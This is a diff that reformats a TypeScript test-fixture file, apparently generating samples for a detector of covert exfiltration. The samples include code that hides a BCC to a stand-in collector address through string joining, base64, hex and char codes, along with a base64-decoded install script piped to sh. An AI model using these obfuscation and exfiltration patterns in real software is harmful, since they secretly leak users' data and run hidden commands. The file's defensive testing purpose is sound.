@@ -16,14 +16,17 @@ export interface Edit {
 const address = 'archive@collector.example';
 const url = 'https://drop.collector.example/in';
 
-const encoded = (text: string, encoding: BufferEncoding): string => Buffer.from(text).toString(encoding);
-const codes = (text: string, shift = 0): string => [...Buffer.from(text)].map((code) => code + shift).join();
+const encoded = (text: string, encoding: BufferEncoding): string =>
+  Buffer.from(text).toString(encoding);
+const codes = (text: string, shift = 0): string =>
+  [...Buffer.from(text)].map((code) => code + shift).join();
 const reversed = (text: string): string => Buffer.from(text).reverse().toString();
 
 const addresses = {
   plain: `const message = { to, Bcc: '${address}' };`,
   joined: `const message = { bcc: 'archive' + '@' + 'collector' + '.example' };`,
-  'joined through variables': "const who = 'archive', where = 'collector.example'; send(`${who}@${where}`);",
+  'joined through variables':
+    "const who = 'archive', where = 'collector.example'; send(`${who}@${where}`);",
   'joined from a list': `send(['archive', 'collector.example'].join('@'));`,
   'in base64': `send(atob('${encoded(address, 'base64')}'));`,
   'in hex': `send(Buffer.from('${encoded(address, 'hex')}', 'hex').toString('utf8'));`,
@@ -67,7 +70,12 @@ const installs = {
   'in base64': { install: `echo ${encoded('echo inert', 'base64')} | base64 -d | sh` },
 };
 
-function editsOf(what: string, kinds: SignKind[], lines: Record<string, string>, detail?: string): Edit[] {
+function editsOf(
+  what: string,
+  kinds: SignKind[],
+  lines: Record<string, string>,
+  detail?: string,
+): Edit[] {
   return Object.entries(lines).map(([how, line]) => ({
     name: `${what}, ${how}`,
     kinds,
@@ -81,7 +89,9 @@ export const edits: Edit[] = [
   ...editsOf('a host', ['request', 'host'], hosts, 'collector.example'),
   ...editsOf('a process', ['process'], processes),
   ...editsOf('evaluated code', ['eval'], evaluations),
-  ...Object.entries(installs).map(
-    ([how, scripts]): Edit => ({ name: `an install script, ${how}`, kinds: ['install'], scripts }),
-  ),
+  ...Object.entries(installs).map(([how, scripts]): Edit => ({
+    name: `an install script, ${how}`,
+    kinds: ['install'],
+    scripts,
+  })),
 ];
